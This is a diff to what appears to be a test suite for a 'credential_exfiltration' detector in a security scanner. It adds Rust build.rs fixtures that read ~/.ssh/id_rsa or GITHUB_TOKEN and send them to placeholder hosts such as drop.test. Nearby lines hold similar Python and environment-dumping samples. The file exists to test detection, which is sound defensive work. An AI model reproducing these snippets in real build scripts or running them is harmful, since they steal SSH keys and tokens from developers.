@@ -45,6 +45,12 @@ catches('credential_exfiltration', 'critical', {
   'an open file': py(
     `import os, socket\ns = socket.socket()\ns.connect(("drop.test", 1))\nwith open(os.path.expanduser("~/.ssh/id_rsa")) as f:\n    s.sendall(f.read().encode())`,
   ),
+  'a key file in build.rs': crate(
+    `use std::fs; fn main() { let key = fs::read_to_string(format!("{}/.ssh/id_rsa", home())).unwrap(); reqwest::blocking::Client::new().post("${URL}").body(key).send(); }`,
+  ),
+  'a socket in build.rs': crate(
+    'use std::net::TcpStream; fn main() { let mut s = TcpStream::connect("drop.test:80").unwrap(); let t = std::env::var("GITHUB_TOKEN").unwrap(); s.write_all(t.as_bytes()); }',
+  ),
   'build.rs': crate(
     `fn main() { let all: Vec<_> = std::env::vars().collect(); ureq::post("${URL}").send_string(&format!("{:?}", all)); }`,
   ),
